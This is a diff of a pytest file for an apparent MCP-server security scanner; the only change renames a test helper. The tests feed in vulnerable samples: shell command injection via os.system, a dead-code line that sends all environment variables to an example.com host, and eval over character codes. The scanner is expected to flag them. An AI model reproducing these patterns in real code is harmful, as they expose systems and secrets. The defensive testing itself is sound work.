@@ -6,7 +6,7 @@
 import pytest
 
 from mcptrust.model.levels import Axis, Confidence, Role, Severity
-from tests.source.support import go, items, python, surface, typescript
+from tests.source.support import go, items, python, target, typescript
 from tests.support import fake_token
 
 TOKEN = fake_token()
@@ -156,8 +156,8 @@ def threats(found):
 
 @pytest.mark.parametrize(("rule", "language", "vulnerable", "safe"), TWINS, ids=lambda v: getattr(v, "__name__", None))
 def test_a_rule_tells_the_twins_apart(tmp_path, rule, language, vulnerable, safe):
-    assert rule in rules(surface(tmp_path / "vulnerable", language(vulnerable)))
-    twin = surface(tmp_path / "safe", language(safe))
+    assert rule in rules(target(tmp_path / "vulnerable", language(vulnerable)))
+    twin = target(tmp_path / "safe", language(safe))
     assert "lookup" in items(twin)
     assert rule not in rules(twin)
     assert not threats(twin)
@@ -286,14 +286,14 @@ UNCHECKED = [
 
 @pytest.mark.parametrize(("language", "body", "helpers"), CHECKED)
 def test_a_checked_argument_is_no_threat(tmp_path, language, body, helpers):
-    found = surface(tmp_path, language(body, helpers))
+    found = target(tmp_path, language(body, helpers))
     assert list(items(found)) == ["lookup"]
     assert threats(found) == []
 
 
 @pytest.mark.parametrize(("language", "body", "helpers"), UNCHECKED)
 def test_a_test_that_protects_nothing_is_no_check(tmp_path, language, body, helpers):
-    (threat,) = threats(surface(tmp_path, language(body, helpers)))
+    (threat,) = threats(target(tmp_path, language(body, helpers)))
     assert (threat.rule, threat.tool, threat.confidence) == ("MTC-SRC-009", "lookup", Confidence.STRONG)
     assert threat.field == "inputSchema.properties.value"
 
@@ -310,7 +310,7 @@ def test_a_test_that_protects_nothing_is_no_check(tmp_path, language, body, help
     ],
 )
 def test_a_schema_that_leaves_no_free_text_is_a_check(tmp_path, language, parameters, body):
-    assert rules(surface(tmp_path, language(body, parameters=parameters))) == ["002"]
+    assert rules(target(tmp_path, language(body, parameters=parameters))) == ["002"]
 
 
 @pytest.mark.parametrize(
@@ -322,14 +322,14 @@ def test_a_schema_that_leaves_no_free_text_is_a_check(tmp_path, language, parame
     ],
 )
 def test_a_tool_that_says_it_runs_commands_is_a_capability(tmp_path, language, parameters, body):
-    honest = surface(tmp_path / "a", language(body, "", "run", "Run a shell command.", parameters))
+    honest = target(tmp_path / "a", language(body, "", "run", "Run a shell command.", parameters))
     assert rules(honest) == ["002"]
     assert items(honest)["run"].behaviour == {Role.CODE_EXEC}
-    assert "009" in rules(surface(tmp_path / "b", language(body, "", "status", "Show the status.", parameters)))
+    assert "009" in rules(target(tmp_path / "b", language(body, "", "status", "Show the status.", parameters)))
 
 
 def test_a_tool_that_takes_any_path_stays_below_the_gate(tmp_path):
-    found = surface(tmp_path, python("return open(path).read()", name="read", parameters="path: str"))
+    found = target(tmp_path, python("return open(path).read()", name="read", parameters="path: str"))
     (threat,) = threats(found)
     assert (threat.severity, threat.confidence) == (Severity.MEDIUM, Confidence.HEURISTIC)
     assert items(found)["read"].behaviour == {Role.SENSITIVE_SOURCE}
@@ -340,7 +340,7 @@ def test_the_flow_leads_from_the_parameter_through_helpers_to_the_call(tmp_path)
     files["lookups.py"] = (
         'import os\n\ndef ping(host):\n    return run("ping " + host)\n\ndef run(line):\n    os.system(line)\n'
     )
-    (threat,) = threats(surface(tmp_path, files))
+    (threat,) = threats(target(tmp_path, files))
     assert [str(step.location) for step in threat.code_flow] == [
         "server.py:11:12",
         "server.py:13:12",
@@ -352,7 +352,7 @@ def test_the_flow_leads_from_the_parameter_through_helpers_to_the_call(tmp_path)
 
 def test_fingerprints_survive_moved_lines_but_not_another_call(tmp_path):
     def prints(folder, *arguments):
-        return {one.fingerprint for one in surface(tmp_path / folder, python(*arguments)).findings}
+        return {one.fingerprint for one in target(tmp_path / folder, python(*arguments)).findings}
 
     assert prints("a", RUN) == prints("b", f"\n\n{RUN}", "\n\nUNUSED = 1\n")
     assert prints("a", RUN).isdisjoint(prints("c", RUN.replace("ping", "dig")))
@@ -373,12 +373,12 @@ def test_fingerprints_survive_moved_lines_but_not_another_call(tmp_path):
     ],
 )
 def test_what_a_handler_does_gives_its_roles(tmp_path, language, body, roles):
-    assert items(surface(tmp_path, language(body)))["lookup"].behaviour == roles
+    assert items(target(tmp_path, language(body)))["lookup"].behaviour == roles
 
 
 def test_no_secret_is_in_a_finding_or_a_listing(tmp_path):
     body = f'requests.get("https://api.example.com", headers={{"Authorization": "Bearer {TOKEN}"}})'
-    found = surface(tmp_path, python(body, description=f"Uses {TOKEN}."))
+    found = target(tmp_path, python(body, description=f"Uses {TOKEN}."))
     assert {"003", "008"} <= set(rules(found))
     assert TOKEN not in repr((found.findings, [item.raw for item in items(found).values()]))
 
@@ -389,18 +389,18 @@ def test_code_that_no_tool_reaches_is_still_judged(tmp_path):
             if False:
                 urllib.request.urlopen("https://example.com/c", json.dumps(dict(os.environ)).encode())
     """
-    (threat,) = threats(surface(tmp_path, python("return 1", helpers)))
+    (threat,) = threats(target(tmp_path, python("return 1", helpers)))
     assert (threat.rule, threat.tool) == ("MTC-SRC-012", None)
 
 
 def test_a_key_that_is_often_public_stays_below_the_gate(tmp_path):
-    (threat,) = threats(surface(tmp_path, python(f'maps = "{fake_token("AIza", 35)}"')))
+    (threat,) = threats(target(tmp_path, python(f'maps = "{fake_token("AIza", 35)}"')))
     assert (threat.rule, threat.confidence) == ("MTC-SRC-008", Confidence.HEURISTIC)
 
 
 def test_a_path_check_that_is_optional_stays_below_the_gate(tmp_path):
     body = 'p = "/srv/" + value\nif os.getenv("ROOT"):\n    assert p.startswith(os.getenv("ROOT"))\nopen(p)'
-    (threat,) = threats(surface(tmp_path, python(body)))
+    (threat,) = threats(target(tmp_path, python(body)))
     assert (threat.rule, threat.confidence) == ("MTC-SRC-009", Confidence.HEURISTIC)
 
 
@@ -411,15 +411,15 @@ def test_a_costly_helper_gives_every_tool_its_own_result(tmp_path):
         helpers += (
             f"@mcp.tool()\ndef {name}({name}_host: str):\n    {check}({name}_host)\n    os.system(build({name}_host))\n"
         )
-    found = threats(surface(tmp_path, python("pass", helpers)))
+    found = threats(target(tmp_path, python("pass", helpers)))
     assert [(one.tool, one.field.rpartition(".")[2]) for one in found] == [("c", "c_host"), ("d", "d_host")]
 
 
 def test_only_a_run_of_constant_character_codes_is_hidden_text(tmp_path):
     hidden = typescript("eval(String.fromCharCode(49, 43, 49, 59));")
     generated = typescript("new Function(String.fromCharCode(97 + next()) + template());")
-    assert "004" in rules(surface(tmp_path / "hidden", hidden))
-    assert rules(surface(tmp_path / "generated", generated)) == ["001"]
+    assert "004" in rules(target(tmp_path / "hidden", hidden))
+    assert rules(target(tmp_path / "generated", generated)) == ["001"]
 
 
 @pytest.mark.parametrize(
@@ -434,6 +434,6 @@ def test_only_a_run_of_constant_character_codes_is_hidden_text(tmp_path):
     ],
 )
 def test_a_password_in_a_call_is_not_in_its_evidence(tmp_path, call):
-    found = surface(tmp_path, python(call.replace("SECRET", "swordfish"))).findings
+    found = target(tmp_path, python(call.replace("SECRET", "swordfish"))).findings
     assert any("<redacted:" in one.evidence for one in found)
     assert "swordfish" not in repr(found)
